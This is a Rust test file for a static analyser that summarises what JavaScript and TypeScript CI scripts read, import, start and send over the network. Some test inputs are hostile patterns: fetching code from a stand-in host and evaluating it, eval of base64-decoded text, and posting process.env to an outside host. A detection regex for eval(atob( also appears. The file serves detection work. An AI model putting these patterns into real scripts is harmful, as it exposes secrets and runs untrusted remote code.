//! What JavaScript and TypeScript programs are seen to do. Each is the file `ci/a.js`.

use super::notation::describe;
use crate::reference::Value;
use crate::script::code::{Dialect, analyse_javascript};

fn check_as(dialect: Dialect, cases: &[(&str, &str)]) {
    for (text, expected) in cases {
        let summary = analyse_javascript(text, Some(&Value::in_root("ci/a.js")), dialect);
        assert_eq!(describe(&summary), *expected, "{text}");
    }
}

fn check(cases: &[(&str, &str)]) {
    check_as(Dialect::JavaScript, cases);
}

#[test]
fn paths_are_followed_to_where_they_are_used() {
    check(&[
        (
            "const load = n => fs.readFileSync(path.join(__dirname, '..', 'docs', n), 'utf8'); \
             load('a.md')",
            "read <Root>/ci/../docs/a.md",
        ),
        (
            "import('node:fs').then(f => f.writeFileSync('a', ''))",
            "write a",
        ),
        (
            "const root = process.env.DIR || process.cwd(); fs.readFileSync(`${root}/a.md`)",
            "read <$DIR?>/a.md|<WorkingFolder>/a.md",
        ),
        (
            "export function f(n) { return fs.readFileSync(n) }",
            "read <importer>",
        ),
        (
            "function f(n) { return fs.readFileSync(n) } module.exports = { f }; \
             if (require.main === module) f('a')",
            "read a|<importer>",
        ),
        (
            "function f(n) { return fs.readFileSync(n) } g(f)",
            "read <?>",
        ),
        (
            "switch (a) { case 1: p = 'a'; break; default: p = 'b' } fs.readFileSync(p)",
            "read a|b",
        ),
    ]);
}

#[test]
fn imports_and_loaded_code_are_found() {
    check(&[
        (
            "import { createRequire as c } from 'node:module'; const load = c(import.meta.url); \
             load('./b')",
            "import ./b",
        ),
        (
            "import a from './a.js'; export * from './c'; await import('./d.mjs'); \
             // import './e'",
            "import ./a.js; import ./c; import ./d.mjs",
        ),
        (
            "await import(new URL('../lib/c.mjs', import.meta.url))",
            "import <Root>/ci/../lib/c.mjs",
        ),
        ("new worker_threads.Worker('./w.js')", "run ./w.js"),
        ("{ const require = 1 } require('./a')", "import ./a"),
        ("\\u0072equire('./\\x61')", "import ./a"),
        ("x = function require() {}; require('./a')", "import ./a"),
        (
            "require('dotenv').config({ path: 'a.env' }); process.env.A = 'b'",
            "env file a.env; import dotenv; set A=b",
        ),
        ("if (a) {} /'/.test(b); require('./a') // '", "import ./a"),
        (
            "const steps = { a: () => require('./a'), b(n) { fs.readFileSync(n) } }; steps.b('x')",
            "import ./a; read x",
        ),
    ]);
}

#[test]
fn types_import_nothing_and_hide_nothing() {
    check_as(
        Dialect::TypeScript,
        &[
            (
                "import type A from './a'; import { type B } from './b'; import c = require('./c'); \
             export type { D } from './d'",
                "import ./b; import ./c",
            ),
            (
                "const a = f<string>(require('./a')); const b = c < require('./b') > (d); \
             class A<T> { constructor(private p: string) {} go(): void { \
             fs.readFileSync(this.p) } } new A('x')",
                "import ./a; import ./b; read x",
            ),
            ("declare const require: any; require('./a')", "import ./a"),
        ],
    );
}

#[test]
fn starts_have_their_words_folder_and_variables() {
    check(&[
        (
            "require('child_process').fork(path.join(__dirname, 'w'))",
            "run <Root>/ci/w; start node <Root>/ci/w",
        ),
        (
            "const { exec } = require('child_process'); const run = util.promisify(exec); \
             await run('sh a.sh', { cwd: 'x' })",
            "start sh -c sh a.sh in x",
        ),
        (
            "const { spawnSync } = await import('node:child_process'); \
             spawnSync(process.execPath, ['a.js'], { env: { ...process.env, A: 'b' } })",
            "start node a.js with A=b",
        ),
        (
            "import { $ } from 'bun'; await $`sh ${'a.sh'}`; Bun.spawn({ \
             cmd: ['sh', 'b.sh'] }); await Bun.file('c').text()",
            "import bun; read c; start sh -c sh a.sh; start sh b.sh",
        ),
        (
            "new Deno.Command('sh', { args: ['a.sh'] }); Deno.readTextFile('b')",
            "read b; start sh a.sh",
        ),
        ("x.execSync('a'); x.exec('b')", "start sh -c a"),
        (
            "const args = ['x']; if (a) args.push('-v'); child_process.spawn('sh', args, { \
             stdio: 'inherit' })",
            "start sh x; start sh x -v",
        ),
        (
            "const [c, ...a] = 'sh a.sh'.split(' '); child_process.spawnSync(c, a)",
            "start sh a.sh",
        ),
        (
            "const here = path.dirname(url.fileURLToPath(import.meta.url)); \
             child_process.execFileSync(path.join(here, 'a.sh'), { shell: './x' })",
            "start sh|./x -c <Root>/ci/a.sh",
        ),
        (
            "const run = (c, o) => child_process.execSync(c, o); run('sh a.sh'); \
             run('sh a.sh', { cwd: 'x' })",
            "start sh -c sh a.sh in x|<WorkingFolder>",
        ),
    ]);
}

#[test]
fn a_data_file_may_supply_a_command_or_a_name() {
    check(&[
        (
            "const cp = require('child_process'); \
             for (const c of require('../dev.json').setup) cp.execSync(c)",
            "import ../dev.json; start sh -c <setup.* of <Root>/ci/../dev.json>",
        ),
        (
            "import c from './c.json' with { type: 'json' }; c.steps.forEach(({ \
             run }) => child_process.execSync(run))",
            "import ./c.json; start sh -c <steps.*.run of <Root>/ci/./c.json>",
        ),
        (
            "for (const l of fs.readFileSync('l', 'utf8').split(/\\r?\\n\
             /).filter(Boolean)) require(path.resolve(l))",
            "import <WorkingFolder>/<Line of l>; read l",
        ),
        (
            "const c = JSON.parse(fs.readFileSync('c.json')); \
             for (const [n, s] of Object.entries(c.a)) child_process.execSync(s)",
            "read c.json; start sh -c <a.* of c.json>",
        ),
        (
            "const y = require('js-yaml'); \
             child_process.execSync(y.load(fs.readFileSync('a.yml')).run)",
            "import js-yaml; read a.yml; start sh -c <run of a.yml>",
        ),
    ]);
}

#[test]
fn a_listing_keeps_its_folder() {
    check(&[
        (
            "fs.readdirSync('r').filter(n => n.endsWith('.js')).forEach(n => require(`./r/${n}`))",
            "import ./r/<*>",
        ),
        (
            "for (const e of await fs.promises.readdir('r', { \
             withFileTypes: true })) fs.readFileSync(path.join('r', e.name))",
            "read r/<*>",
        ),
        (
            "fs.readdir('r', (e, names) => names.map(n => path.resolve('r', n)).forEach(require))",
            "import <WorkingFolder>/r/<*>",
        ),
        (
            "function walk(d) { for (const n of fs.readdirSync(d)) { const p = path.join(d, n); \
             if (x) walk(p); else fs.readFileSync(p) } } walk('docs')",
            "read docs/<*>|docs/<**>/<*>",
        ),
        (
            "function walk(d) { const out = []; for (const e of fs.readdirSync(d, { \
             withFileTypes: true })) { const p = path.join(d, e.name); \
             if (e.isDirectory()) out.push(...walk(p)); \
             else out.push(p) } return out } walk('docs').map(f => fs.readFileSync(f))",
            "read docs/<*>|docs/<**>/<*>",
        ),
        (
            "for (const n of fs.readdirSync('d', { recursive: true })) fs.readFileSync(`d/${n}`)",
            "read d/<**>/<*>",
        ),
        (
            "const g = require('fast-glob'); \
             for (const f of g.sync('p/**/*.{js,ts}')) await import(url.pathToFileURL(f).href)",
            "import <WorkingFolder>/p/<**>/<*>.<*>; import fast-glob",
        ),
    ]);
}

#[test]
fn scripts_that_are_named_to_unseen_code_are_mentioned() {
    check(&[
        (
            "eval(fs.readFileSync('a.js', 'utf8')); vm.runInThisContext(fs.readFileSync(name))",
            "mention a.js; read <?>; read a.js; run <?>; run a.js",
        ),
        (
            "import { go } from './lib'; go('steps/a.sh')",
            "import ./lib; mention steps/a.sh",
        ),
    ]);
}

#[test]
fn an_ordinary_hook_uses_nothing() {
    check(&[(
        "let s = ''; process.stdin.on('data', c => s += c).on('end', () => { \
             if (/eval\\(atob\\(/.exec(JSON.parse(s).x)) process.exit(2) }); fs.readFileSync(0)",
        "",
    )]);
}

#[test]
fn what_is_not_followed_is_a_gap() {
    check(&[
        (
            "g(require); globalThis[n](); process[n]; (() => {}).constructor('a')()",
            "gap (() => {}).constructor; gap globalThis[n]; gap process[n]; gap require",
        ),
        ("t[a][b](c); t[a](c); t[0][b](c); f(t[a][b])", "gap t[a][b]"),
        (
            "export const run = child_process.execSync",
            "gap run = child_process.execSync",
        ),
        (
            r#"require("module").createRequire('/x/y')"#,
            r#"gap require("module").createRequire('/x/y')"#,
        ),
        (
            "const e = <A b={require('./a')}>it's</A>",
            "gap <A b={require('./a')}>it's</A>; import ./a",
        ),
        (
            "require('vm'); require('node:repl').start()",
            "gap require('node:repl').start",
        ),
    ]);
}

#[test]
fn downloads_and_decoded_text_are_told_by_their_flow() {
    check(&[
        (
            "fetch('https://a.invalid/i').then(r => r.text()).then(eval)",
            "code <?>; network; runs https://a.invalid/i",
        ),
        (
            "const r = await fetch('https://a.invalid/i'); const b = await r.text(); \
             new Function(b)()",
            "code <?>; network; runs https://a.invalid/i",
        ),
        (
            "const b = await fetch('https://a.invalid/i'); /v\\d/.exec(b); \
             child_process.execSync(`git tag ${b}`)",
            "network; start sh -c git tag <?>",
        ),
        (
            "eval(Buffer.from('eA==', 'base64').toString())",
            "code <?>; runs decoded eA==,base64",
        ),
        (
            "fetch('https://a.invalid', {body: JSON.stringify(process.env)})",
            "network; sends to https://a.invalid",
        ),
    ]);
}
